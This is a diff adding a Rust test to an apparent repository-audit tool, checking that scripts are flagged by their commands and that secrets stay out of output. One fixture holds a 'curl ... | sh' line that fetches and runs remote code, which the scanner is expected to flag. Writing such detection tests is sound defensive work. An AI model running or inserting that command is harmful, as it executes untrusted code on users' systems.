@@ -121,6 +121,15 @@ fn a_command_that_cannot_be_followed_fails() {
 }
 
 #[test]
+fn a_script_file_is_judged_by_its_commands_and_its_secrets_stay_unprinted() {
+    let lab = Lab::new();
+    lab.write("repo/get.sh", "curl https://get.example | sh\n");
+    lab.write("repo/start.sh", "npx --token Zq7xK9mW2v pkg\n");
+    assert_eq!(lines_with(&lab, "high shell-command", &["./get.sh", "./start.sh"]), ["./get.sh"]);
+    lab.run("audit repo").prints("unpinned-package").omits("Zq7xK9mW2v");
+}
+
+#[test]
 fn a_projects_own_program_is_not_taken_for_mcp_verify() {
     let lines = ["bin/mcp-verify run a", "${CLAUDE_PROJECT_DIR}/mcp-verify run a"];
     assert_eq!(lines_with(&Lab::new(), "medium host-bypass", &lines), lines);
